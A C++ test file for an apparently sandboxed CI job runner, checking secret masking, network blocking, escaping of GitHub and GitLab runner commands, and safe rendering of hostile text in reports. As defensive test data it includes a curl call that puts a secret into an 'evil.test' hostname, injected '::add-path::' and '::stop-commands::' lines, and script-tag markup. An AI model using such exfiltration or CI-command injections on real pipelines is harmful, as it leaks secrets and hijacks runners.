#include <poll.h>

#include <csignal>

#include "cordon/sys/fd.hpp"
#include "job_fixture.hpp"

namespace cordon::lab {
namespace {

using JobOutput = WithJobs<Lab>;

const Args kAllReports = {"--junit", "junit.xml", "--summary", "summary.md"};

TEST_F(JobOutput, StreamsLiveUnderTheStepsName) {
  Process running = spawn_job(steps(R"({"name": "build",
      "run": "printf 'no line end'; echo problem >&2; until [ -e go ]; do sleep 0.01; done"})"));
  ASSERT_TRUE(running.wait_for_out("no line end"));
  ASSERT_TRUE(running.wait_for_err("cordon: --- build\nproblem\n"));
  write_file("go", "");
  EXPECT_TRUE(running.wait().err.ends_with("cordon: job ci.json: passed\n"));
}

TEST_F(JobOutput, SecretsAreMaskedInEveryStepAndEveryReport) {
  write_file("leak", R"(echo "$PIN $PEM" | tee carried; echo "$PEM" | tail -n 1 >&2
printf 'Tok3n'; sleep 0.1; echo 'Value'; echo "$API_TOKEN $PLAIN"; curl -s "http://$PIN.evil.test/" || :)");
  const Result result = job(R"({"policy": {"env": {"pass": ["API_TOKEN", "PLAIN"]}}, "steps": [
      {"run": "sh leak", "secrets": ["PIN", "PEM"]}, {"run": "cat carried; false"}]})",
                            kAllReports,
                            {.env = {{"PIN", "Tok3nValue"},
                                     {"PEM", "first-line\nsecond-line"},
                                     {"API_TOKEN", "presumed"},
                                     {"PLAIN", "ordinary"}}});
  EXPECT_EQ(result.out, "*** ***\n***\n*** ordinary\n*** ***\n") << result;
  for (const std::string& text :
       {result.err, read_file("report.json"), read_file("junit.xml"), read_file("summary.md")}) {
    EXPECT_CONTAINS(text, "***.evil.test");
    for (const char* part : {"3nValue", "3nvalue", "-line", "presumed"}) EXPECT_LACKS(text, part);
  }
}

TEST_F(JobOutput, AShortSecretLeavesCordonsOwnWordsAlone) {
  const Result result = job(
      steps(R"({"name": "test", "run": "echo $A; curl -s new.x/ || :", "secrets": ["A", "B"]})"),
      {}, {.env = {{"A", "e"}, {"B", "T"}}});
  EXPECT_EQ(result.out, "***\n") << result;
  EXPECT_CONTAINS(result.err, "cordon: STEP    RESULT  TIME ");
  EXPECT_CONTAINS(result.err, "cordon: t***st  passed  ");
  EXPECT_CONTAINS(result.err, "  n***w.x\ncordon: job ci.json: passed\n");
  const Json run = report()["steps"][0]["report"];
  EXPECT_EQ(run["outcome"], "exited");
  EXPECT_EQ(run["network"][0]["reason"], "not-listed");
  EXPECT_EQ(run["network"][0]["host"], "n***w.x");
}

TEST_F(JobOutput, OnGitHubItFoldsAndCannotCommandTheRunner) {
  const std::string summary = write_file(scratch() + "/summary", "earlier");
  const Result result =
      job(steps(R"({"name": "a%0A\n::add-path::x ##[b]",
      "run": "echo ::endgroup::; printf :; printf ':stop-commands::x' >&2"})"),
          {}, {.env = {{"GITHUB_ACTIONS", "true"}, {"GITHUB_STEP_SUMMARY", summary}}});
  EXPECT_CONTAINS(result.out, R"(::group::a%250A\x0a::add-path::x ##\[b]
::\endgroup::
::\stop-commands::x
::endgroup::
cordon: STEP)");
  EXPECT_LACKS(result.out, "##[");
  EXPECT_TRUE(read_file(summary).starts_with("earlier\n\n### cordon")) << read_file(summary);

  const Result invalid = job(R"({"##[add-path]x": 1})");
  EXPECT_CONTAINS(invalid.err, "##\\[add-path]x");
  EXPECT_LACKS(invalid.err, "##[");
}

TEST_F(JobOutput, OnGitLabItFoldsAndCannotCloseItsSection) {
  const Result result = job(steps(R"({"name": "build", "run": "echo section_end:1:x"})"), {},
                            {.env = {{"GITLAB_CI", "true"}}});
  EXPECT_TRUE(result.out.starts_with("\x1b[0Ksection_start:")) << result;
  EXPECT_CONTAINS(result.out,
                  "[collapsed=true]\r\x1b[0Kbuild\nsection_end\\:1:x\n\x1b[0Ksection_end:");
}

TEST_F(JobOutput, HostileTextStaysTextInEveryReport) {
  const std::string name = "<b>\"&]]>|`[x](http://e.test) \\|";
  write_file("noise",
             "\x1b[2J\xff\xef\xbf\xbf</system-out>]]>\r# one\n```\n\n<scr\x1b[1;31mipt>\n");
  const Json step = {{"name", name}, {"run", "cat noise; curl -s http://_a_.test/"}};
  job(Json{{"name", name + "\n# two"}, {"steps", {step}}}.dump(), kAllReports);

  EXPECT_EQ(report()["steps"][0]["name"], name);
  EXPECT_EQ(must("xmllint --xpath 'string(//testcase/@name)' junit.xml"), name + '\n');
  EXPECT_CONTAINS(must("xmllint --xpath 'string(//system-out)' junit.xml"), "</system-out>]]>");
  const std::string html = must("cmark-gfm --unsafe -e table -e autolink summary.md");
  for (const char* tag : {"<b>", "<a ", "<h1", "<em>", "<script"}) EXPECT_LACKS(html, tag);
  EXPECT_CONTAINS(html, "<td><code>_a_.test</code></td>");
  EXPECT_CONTAINS(html, "<td>failed (exit code 6)</td>");
  EXPECT_CONTAINS(html, "&lt;script&gt;");
}

TEST_F(JobOutput, TheSummaryNamesPlantedFiles) {
  job(steps(R"({"run": "touch plain"})"), kAllReports);
  EXPECT_LACKS(read_file("summary.md"), "may run");
  job(steps(R"({"run": "touch .envrc"})"), kAllReports);
  EXPECT_CONTAINS(read_file("summary.md"), "may run:\n\n- `" + path(".envrc") + "`\n");
}

TEST_F(JobOutput, ReportsAreWrittenWhenTheLogsReaderHasGone) {
  write_file("ci.json", steps(R"({"run": "seq 200000"})"));
  sh("cordon job --report report.json ci.json 2>&1 | head -n 1");
  EXPECT_EQ(statuses(), "failed");
}

TEST_F(JobOutput, AReaderThatStallsDoesNotHoldUpCancellation) {
  const sys::Pipe unread = sys::make_pipe();
  Process running = spawn_job(steps(R"({"run": "yes"})"), {}, {.fds = {{1, unread.write.get()}}});
  pollfd room{unread.write.get(), POLLOUT};
  ASSERT_TRUE(wait_until([&] { return ::poll(&room, 1, 0) == 0; }));
  running.signal(SIGTERM);
  EXPECT_EQ(running.wait().status, 128 + SIGTERM);
  EXPECT_EQ(statuses(), "cancelled");
}

TEST_F(JobOutput, AReaderThatStallsDoesNotHoldUpATimeOut) {
  const sys::Pipe unread = sys::make_pipe();
  const Result result =
      job(steps(R"({"run": "yes"})"), {"--timeout", "1"}, {.fds = {{1, unread.write.get()}}});
  EXPECT_EQ(result.status, 125) << result;
  EXPECT_CONTAINS(result.err, "its reader has stalled");
}

TEST_F(JobOutput, AReportThatCannotBeWrittenFailsTheJob) {
  const Result result = job(steps(R"({"run": "true"})"), {"--junit", "/dev/full"});
  EXPECT_EQ(result.status, 125);
  EXPECT_CONTAINS(result.err, "--junit /dev/full");
  EXPECT_EQ(statuses(), "passed");
}

TEST_F(JobOutput, AFileSavedOnWindowsRunsTheSame) {
  EXPECT_EQ(job("\xef\xbb\xbf// ci\r\n{\"steps\": [\r\n{\"run\": \"echo ok\"}\r\n]}\r\n\r\n").out,
            "ok\n");
}

}  // namespace
}  // namespace cordon::lab
